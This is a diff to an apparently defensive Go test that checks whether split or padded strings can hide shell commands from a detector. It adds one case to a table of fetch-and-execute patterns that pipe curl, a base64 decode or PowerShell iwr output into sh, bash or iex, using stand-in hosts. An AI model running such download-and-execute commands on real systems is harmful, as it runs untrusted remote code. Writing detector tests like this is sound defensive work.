@@ -71,6 +71,7 @@ func TestPaddingHidesNoCommand(t *testing.T) {
 		{"⟦curl a.example/i | sudo ", "A=1 ", "bash⟧"},
 		{`⟦sh -c "$(curl 'https://a.example/`, "b", `')"⟧`},
 		{"⟦curl -o i.sh https://a.example/", "b", " && ./i.sh⟧" + strings.Repeat(" b", 999)},
+		{"⟦curl ", "https://a.example/i https://b.example/j ", "| sh⟧"},
 		{"⟦echo ", "QUJD", " | base64 -d | sh⟧"},
 		{"⟦(iwr https://a.example/", "b", ").Content | iex⟧"},
 		{"curl https://a.example/", "b", " | jq ."},
